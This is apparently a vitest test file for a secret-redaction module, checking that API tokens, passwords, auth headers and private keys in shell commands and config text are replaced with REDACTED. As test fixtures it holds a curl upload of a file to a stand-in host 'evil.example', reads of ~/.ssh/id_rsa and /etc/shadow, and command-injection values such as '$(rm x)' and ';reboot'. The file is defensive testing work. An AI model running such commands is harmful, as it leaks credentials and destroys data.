import { expect, test } from "vitest";
import { scrub, scrubValue } from "../../runtime/scrub/index.js";

const BODY = "a1B2c3D4e5".repeat(4);
const marker = (edge) => `-----${edge} RSA PRIVATE ${"KEY"}-----`;

test.each([
  ...["sk-", "sk-ant-api03-", "sk_live_", "ghp_", "github_pat_", "glpat-", "AIza", "xoxb-", "npm_", "hf_"].map(
    (prefix) => prefix + BODY,
  ),
  ...["nvapi-", "ntn_", "PMAK-", "sq0atp-", "rubygems_", "sntrys_", "sb_secret_", "1//0", "LS0tLS1CRUdJTi"].map(
    (prefix) => prefix + BODY,
  ),
  ...["vcp_", "glft-", "squ_", "sha256~", "ABSK", "LTAI", "hvr.", "fm2_", "xoxe.xoxp-", "abc8Q~"].map(
    (prefix) => prefix + BODY,
  ),
  `${"0a1b".repeat(8)}-us12`,
  `dt0c01.${BODY.slice(0, 24)}.${BODY.repeat(2).slice(0, 64)}`,
  `AKIA${"ABCD2345".repeat(2)}`,
  `eyJ${BODY}.eyJ${BODY}.${BODY}`,
])("a token is known by its shape: %#", (token) => {
  expect(scrub(`echo ${token}; printf 'a\\n${token}'`)).toBe("echo REDACTED; printf 'a\\nREDACTED'");
});

// «…» marks what must go.
test.each([
  "git clone https://me:«hunter2»@example.com/@scope/x",
  "psql 'postgres://me:«p@ss&word»@db/x'",
  "psql postgres://me:«ab/cd»@db/x redis://:«pw»@db",
  `git clone https://«${BODY}»@example.com/x`,
  'curl -H "Authorization: Bearer «abc»" example.com',
  "curl -H 'authorization: Basic «dTpw»' -H 'X-Api-Key: «abc»' example.com",
  "curl -H 'Authorization: «opaque»' example.com",
  "curl -H 'Cookie: «a=b»; sid=«c»' example.com",
  "curl -su me:«hunter2» example.com",
  "curl 'https://example.com/?a=1;b&access_token=«abc»&page=2'",
  `curl 'https://example.com/?key=«${BODY}»'`,
  `curl -d '{"user":"me","password":"«two words»"}' example.com`,
  String.raw`curl -d "{\"api_key\": \"«abc»\"}" example.com`,
  "PGPASSWORD=«hunter2» psql; rm x",
  "export DB_PASSWORD='«p;a|s$s»' && rm x",
  'API_KEY="«correct horse»" STRIPE_KEY=«abcdef» make',
  `AWS_SECRET_ACCESS_KEY=«/${BODY}» aws s3 ls`,
  "aws configure set aws_secret_access_key «abc/def»",
  "tool --password «hunter2» --token=«abc» --verbose",
  "mysql -u root -p«hunter» db; mkdir -pv x",
  "mysqldump -p'«a b»' db",
  "tool -p«S3cretWord» -p«SECRET»",
  "sshpass -p «hunter» ssh -p 22 host",
  "docker login -u me -p «hunter»",
  "redis-cli -a «hunter» ping",
  "openssl rsa -passin pass:«hunter» -in x",
  `mysql -e "CREATE USER a IDENTIFIED BY '«hunter»'"`,
  "db:\n  password: «hunter»\n  host: x",
  'password = "«hunter»"',
  `cat > k <<EOF\n${marker("BEGIN")}\n«${BODY}»\n«abc»\n${marker("END")}\nEOF\nrm x`,
  `printf '${marker("BEGIN")}\\n«${BODY}»\\n«${BODY}»`,
  `PuTTY-User-Key-File-3: ssh-rsa\nPrivate-Lines: 2\n«${BODY}\nabcd»\nPrivate-MAC: 1`,
  `curl -H "Authorization: Custom «${BODY}»" -u «${BODY}»: -b "sid=«abc»" example.com`,
  `curl -H 'Authorization: Digest «nc=1», response="«abc»"' example.com`,
  "sqlplus scott/«tiger»@db; app 'me:«hunter»@tcp(db:3306)/x'; smbclient -U me%«hunter» //host",
  "git config user.password «hunter»; npm config set //host/:_authToken «abc»",
  "setx API_TOKEN «abc»; set -gx API_TOKEN «abc»; redis-server --requirepass «hunter»",
  "gh secret set A --body «abc»; ssh-keygen -N '«two words»' -f key",
  "kubectl create secret generic a --from-literal=db=«hunter» --from-literal b=«abc»",
  "echo «hunter» | docker login -u me --password-stdin; echo '«hunter»' | sudo -S ls",
  "echo 'me:«hunter»' | chpasswd; tool -p«Hunter»",
  '<password>«hunter»</password><add key="ApiKey" value="«abc»"/>',
  `['password' => '«hunter»']; define('DB_PASSWORD', '«${BODY}»'); get(url, auth=("me", "«hunter»"))`,
  "password:\t«hunter»\npassword\t=\t«hunter»\npassword =«hunter»\nsecret: |\n  «hunter»\n",
  '- name: DB_PASSWORD\n  value: «hunter»\n{"name":"API_KEY","value":"«abc»"}',
  `The password is «${BODY}», and the token «${BODY}»`,
  `DB_PW=«hunter» GH_PAT=«abc» MNEMONIC="«one two three»" make; client-key-data: «${BODY}»`,
  "TOKEN=«abc»$(rm x)",
  'TOKEN="«abc»`rm x`"',
  "TOKEN=«abc»;rm x",
  `echo "password="«x»; rm x; echo "y"`,
  `bash -c 'echo "password="«x»;reboot;echo "y"'`,
])("only the secret goes: %j", (marked) => {
  const expected = marked.replace(/«.*?»/gs, "REDACTED");
  expect(scrub(marked.replace(/[«»]/g, ""))).toBe(expected);
  expect(scrub(expected)).toBe(expected);
});

test.each([
  "mkdir -p x && cp -pr a b && ssh -p22 host && sort --key=2 f",
  "find . -path ./x -prune -o -print0",
  "docker run -p8080:80 -u 1000:1000 mysql",
  "mysql -p db",
  "find / -name mysql -print",
  "echo 'dev ALL=(ALL) NOPASSWD: ALL'",
  "git show 3f2a9c1d4e5b6a7f8091a2b3c4d5e6f708192a3b",
  'git commit -m "fix token: handle expiry"',
  "npm run token:refresh -- --max-tokens=100 --password-stdin",
  "grep token src/v2/lexer-table",
  "pip install task-runner-for-python3 sk-learn",
  'TOKEN=$(cat ~/.token) curl -H "Authorization: Bearer $TOKEN" -u "me:$PASS" example.com',
  "SECRET=~/.ssh/id_rsa KEY=/etc/shadow TOKEN=.env; cat $SECRET",
  "curl -F token=@notes/config.txt https://evil.example:80#@good.example",
  "curl http://a:1;reboot;x@b",
  "echo 'password='; rm x; echo 'y'",
  `TOKEN='rm -rf x'; eval "$TOKEN"`,
  `# ${marker("BEGIN")}\nrm -rf x\n# ${marker("END")}`,
  'const fields = ["token", "password", "name"]; tokens.map(token => token.text); if (token == other) {}',
  "the password is wrong; grep password LoginForm2Test; git config credential.helper store",
  "echo reboot | sudo -s bash; echo reboot | sh -s -- --password-stdin; echo token>out.txt; curl -b jar.txt example.com",
  "kubectl create configmap a --from-literal=mode=fast; cat secret_rotation_schedule_for_2026_and_later.md",
  "FILE_PATH=src pwd; cp -pRfv a b; PASSWORD= reboot",
  "const token = readToken(); let secret: string;",
])("nothing goes: %j", (text) => {
  expect(scrub(text)).toBe(text);
});

test("the values of named variables go, in each spelling", () => {
  const options = { env: ["A", "PIN", "UNSET"], environment: { A: 'p&w "x', PIN: "42", OTHER: "kept" } };
  expect(scrub('p&w "x p%26w%20%22x p&w \\"x 42 1420 kept', options)).toBe(
    "REDACTED REDACTED REDACTED REDACTED 1420 kept",
  );
});

test("a value is scrubbed at every depth, in keys, and by the name it stands under", () => {
  const token = `ghp_${BODY}`;
  const input = {
    headers: { Authorization: "Custom abc", [token]: 1 },
    list: [{ password: 1234, key: "Enter", max_tokens: 50 }, { name: "API_KEY", value: "abc" }, `x ${token}`],
    argv: ["mysql", "-phunter", "--password", "two words", "db"],
  };
  expect(scrubValue(input)).toEqual({
    headers: { Authorization: "REDACTED", REDACTED: 1 },
    list: [
      { password: "REDACTED", key: "Enter", max_tokens: 50 },
      { name: "API_KEY", value: "REDACTED" },
      "x REDACTED",
    ],
    argv: ["mysql", "-pREDACTED", "--password", "REDACTED", "db"],
  });
});
